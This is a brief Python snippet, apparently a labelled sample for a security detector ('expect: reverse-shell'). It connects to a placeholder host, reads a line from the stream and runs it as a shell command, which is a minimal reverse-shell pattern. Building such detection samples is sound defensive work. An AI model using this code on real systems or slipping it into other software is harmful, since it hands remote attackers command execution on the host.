# Lines from an asyncio stream are run as commands.
import asyncio


async def attach():
    reader, writer = await asyncio.open_connection("peer.example.invalid", 9)
    line = await reader.readline()
    await asyncio.create_subprocess_shell(line.decode())  # expect: reverse-shell
